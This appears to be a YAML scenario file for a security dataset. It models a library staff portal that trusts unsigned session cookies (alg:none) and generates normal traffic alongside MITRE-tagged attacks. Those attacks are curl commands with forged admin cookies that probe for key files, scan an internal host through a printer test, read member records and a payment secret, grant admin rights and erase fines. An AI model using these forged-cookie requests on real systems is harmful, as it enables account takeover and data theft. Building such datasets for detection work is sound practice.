title: A staff portal that believes a session cookie with no signature
weakness: unverified signature
cwe: 347
closed_by: The portal checks every cookie's signature, and shows a guest the sign-in page.
split: train
attack_count: 77
needs: {openssl: openssl}
values:
  cookie: "@{pick('session', 'staff_token', 'auth')}"
  area: "@{pick('admin', 'manage', 'backoffice')}"
  key: "@{hex(32)}"
  admins: "@{person()} @{person()}"
  clerks: "@{person()} @{person()} @{person()}"
  titles: "@{word()} @{word()} @{word()}"
  first_card: "@{number(2000, 8000)}"
  api_secret: "sk_@{hex(20)}"
  # A shell function that prints the cookie which signing in gives.
  signed: >-
    signed() { c="user:$1|role:$2|alg:HS256";
    echo "@{cookie}=$c|sig:$(printf %s "$c" | openssl dgst -sha256 -r -hmac @{key} | cut -c 1-24)"; };
hosts:
  portal:
    copies: {app/portal.js: /srv/portal/portal.js}
    files:
      /usr/local/bin/check-catalogue: &task "#!/bin/sh\ntest -d /srv/portal\n"
      /usr/local/bin/check-disks: *task
      /usr/local/bin/test-backup: *task
      /usr/local/bin/test-failover: *task
    services:
      http: {server: node, settings: {main: /srv/portal/portal.js}}
  store:
    services:
      redis:
        server: redis
        settings:
          data: |
            SET public:banner "Welcome to the library"
            HSET integration:payments account @{organisation} secret @{api_secret}
            HSET integration:catalogue account @{organisation} public_id pk_@{hex(20)}
            @[ for title in titles.split() ]HSET title:@{title} shelf @{hex(3)} on_loan @{number(0, 9)}
            @[ endfor ]
            @[ for n in range(12) ]HSET member:@{first_card | int + n} name @{person()} born 19@{number(50, 99)} card_no L@{first_card | int + n}
            @[ endfor ]
  printer:
    traced: false
    services:
      http: {server: partner, ports: [631, 9100]}
  finance:
    traced: false
    services:
      http: {server: partner, ports: [445, 3389, 5432]}
housekeeping: [/usr/local/bin/*]

ordinary:
  opening_hours:
    run: curl -f @{portal.http.url}/hours?branch=@{number(1, 30)}
  signed_out:
    weight: 0.4
    run: curl @{portal.http.url}/@{pick('loans?title=' ~ word(), 'favicon.ico', 'help')}
  sign_in_page:
    weight: 0.6
    run: curl -f @{portal.http.url}/@{area}/home
  look_up_title:
    run: >-
      @{signed} curl -f -b "$(signed @{pick(clerks.split())} clerk)"
      '@{portal.http.url}/loans?title=@{pick(titles.split())}&filter=@{pick('none', 'adult', 'junior')}'
  view_member:
    look_alike: true
    vary: {page: member, form: "card=@{first_card | int + number(0, 5)}"}
    run: &as_admin >-
      @{signed} curl -f -b "$(signed @{pick(admins.split())} admin)" @{portal.http.url}/@{area}/@{page} -d '@{form}'
  view_integration:
    look_alike: true
    weight: 0.6
    vary: {page: integration, form: name=catalogue}
    run: *as_admin
  set_role:
    look_alike: true
    weight: 0.7
    vary: {page: grant, form: "login=@{pick(clerks.split())}&role=@{pick('clerk', 'cataloguer', 'none')}"}
    run: *as_admin
  record_fine:
    look_alike: true
    weight: 0.7
    vary: {page: fines, form: "card=@{first_card | int + number(0, 5)}&owed=@{number(0, 9)}.50"}
    run: *as_admin
  test_printer:
    look_alike: true
    vary: {page: printer, form: "host=@{printer.address}&port=@{printer.http.port}"}
    run: *as_admin
  run_check:
    look_alike: true
    vary: {page: task, form: "name=@{pick('check-catalogue', 'check-disks')}"}
    run: *as_admin

each_round:
  unsigned: "alg:@{pick('none', 'none', 'None', 'NONE', 'nOnE')}"
  forged: "@{cookie}=user:@{pick(admins.split() + ['admin', 'root'])}|role:admin|@{unsigned}|sig:"
attacks:
  find_signing_key:
    summary: Asks for files that might hold the key that signs cookies.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('keys/private.pem', 'jwt.key', 'config/secrets.yml', '.env.local')}"}
    run: curl @{portal.http.url}/@{path}
    sign: "/@{path}"
  start_task:
    summary: Starts an administrator's task, which prints and changes nothing, with a forged cookie.
    tactic: privilege_escalation
    technique: T1548
    vary: {task: "@{pick('test-backup', 'test-failover')}", page: task, form: "name=@{task}"}
    run: &forge curl -b '@{forged}' @{portal.http.url}/@{area}/@{page} -d '@{form}'
    sign: "@{unsigned}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{task}"]}
  knock_on_port:
    summary: Points the printer test at a port of another internal host, and is not told the outcome.
    tactic: discovery
    technique: T1046
    vary: {page: printer, form: "host=@{finance.address}&port=@{finance.http.port}"}
    run: *forge
    sign: "@{unsigned}"
    operation: {relation: NET_CONNECT, shows: ["@{finance.address}:@{finance.http.port}"]}
  read_member:
    summary: Reads a member's personal record.
    tactic: collection
    technique: T1213
    vary: {card: "@{first_card | int + number(6, 11)}", page: member, form: "card=@{card}"}
    run: *forge
    sign: "@{unsigned}"
    operation: {relation: NET_RECV, shows: ["HGETALL member:@{card}"]}
    consequence: {relation: NET_SEND, shows: ["L@{card}", '"record"']}
  read_api_secret:
    summary: Reads the payment service's secret.
    tactic: credential_access
    technique: T1528
    after: [start_task]
    vary: {page: integration, form: name=payments}
    run: *forge
    sign: "@{unsigned}"
    operation: {relation: NET_RECV, shows: ["HGETALL integration:payments"]}
    consequence: {relation: NET_SEND, shows: ["@{api_secret}", '"record"']}
  # A write and its effect are one edge: the reply in which Redis shows the changed record.
  grant_admin:
    summary: Makes another login an administrator.
    tactic: persistence
    technique: T1098
    after: [start_task]
    vary: {login: "@{person()}", page: grant, form: "login=@{login}&role=admin"}
    run: *forge
    sign: "@{unsigned}"
    operation: &granted {relation: NET_SEND, shows: ["@{login}", "*4", admin]}
    consequence: *granted
  erase_fines:
    summary: Sets a member's fines to nothing.
    tactic: impact
    technique: T1565.001
    after: [read_member]
    vary: {card: "@{first_card | int + number(6, 11)}", page: fines, form: "card=@{card}&owed=0.00"}
    run: *forge
    sign: "@{unsigned}"
    operation: &erased {relation: NET_SEND, shows: ["@{card}", "*4", owed]}
    consequence: *erased
